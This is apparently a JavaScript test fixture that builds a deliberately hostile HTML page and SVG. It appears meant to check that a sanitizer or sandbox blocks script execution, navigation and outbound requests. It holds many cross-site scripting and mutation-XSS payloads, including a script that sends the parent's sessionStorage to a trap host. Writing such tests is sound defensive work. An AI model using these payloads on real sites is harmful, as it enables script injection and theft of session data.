/** A page that tries every way to run, to navigate and to call `trap`, and to pass text off as markup. */
export const hostilePage = (trap) => String.raw`<!doctype html>
<html manifest="${trap}/manifest" onclick="fetch('${trap}/html-handler')">
<title>&lt;img src=${trap}/title onerror=alert(1)&gt;</title>
<meta http-equiv="refresh" content="0;url=${trap}/refresh">
<meta http-equiv="content-security-policy" content="default-src *">
<link rel="preload" as="image" href="${trap}/preload"><link rel="prefetch" href="${trap}/prefetch">
<link rel="preconnect" href="${trap}"><link rel="icon" href="${trap}/icon">
<link rel="stylesheet" href="${trap}/asset/sheet">
<script>fetch('${trap}/stolen?' + JSON.stringify(parent.sessionStorage)); parent.ran = true</script>
<script src="${trap}/script"></script>
<style>
  @import "${trap}/asset/import";
  @\69mport url(${trap}/asset/escaped-import);
  @font-face { font-family: f; src: url(${trap}/asset/font) }
  h2 { font-family: f; background: \75rl(${trap}/asset/escaped); cursor: url("${trap}/asset/cursor"), auto }
  h2::after { content: image-set("${trap}/asset/set" 1x) }
  p { --address: "${trap}/variable"; background: image-set(var(--address) 1x) }
  li { list-style: u@import"";rl(${trap}/joined) }
</style>
<body onload="parent.ran = true" background="${trap}/body-background">
<ul>
  <li><h2><a href="javascript:parent.ran=true" ping="${trap}/ping" target="_top">&lt;img src=x onerror="parent.ran=true"&gt;</a></h2><p>one
  <li><h2><a href="${trap}/link" target="_top" onmouseover="parent.ran=true">=1+1</a></h2><p>two
  <li><h2><a href="/v1/jobs">&lt;/td&gt;&lt;script&gt;ran=true&lt;/script&gt;</a></h2><p>three
</ul>
<form action="${trap}/form" id="form"><input name="parentNode" id="append" autofocus onfocus="parent.ran=true">
  <button formaction="${trap}/formaction">Send</button><input type="image" src="${trap}/input"></form>
<img name="elementsFromPoint" src="${trap}/asset/image" srcset="${trap}/srcset 2x" onerror="parent.ran=true">
<img name="fonts" src="/drawing.svg" id="drawing">
<picture><source srcset="${trap}/source"><img alt=""></picture>
<div style="height:9px;background:url('${trap}/asset/inline')"></div>
<table background="${trap}/table-background"><tr><td>cell</table>
<iframe src="${trap}/frame"></iframe><iframe srcdoc="<script>top.ran=true</script>"></iframe>
<object data="${trap}/object"></object><embed src="${trap}/embed">
<video src="${trap}/video" poster="${trap}/poster" autoplay></video><audio src="${trap}/audio" autoplay></audio>
<svg onload="parent.ran=true"><script>parent.ran=true</script><image href="${trap}/svg-image"/><use href="${trap}/use#a"/>
  <a><animate attributeName="href" to="${trap}/animate"/><rect width="9" height="9" fill="url(${trap}/paint#a)"/></a>
  <style>rect { mask: url(${trap}/asset/mask) }</style><foreignObject><iframe src="${trap}/foreign"></iframe></foreignObject></svg>
<math><mtext><table><mglyph><style><img src=x onerror="parent.ran=true"></style></mglyph></table></mtext></math>
<noscript><p title="</noscript><img src=x onerror=parent.ran=true>"></p></noscript>
<template shadowrootmode="open"><img src="${trap}/shadow"></template>
<a"b c"d=1>odd names</a"b><details open ontoggle="parent.ran=true">x</details>`;

export const hostileDrawing = (trap) => ({
  headers: { 'content-type': 'image/svg+xml' },
  body: `<svg xmlns="http://www.w3.org/2000/svg" width="7" height="7"><script>fetch('${trap}/svg-script')</script><image href="${trap}/in-svg"/></svg>`,
});
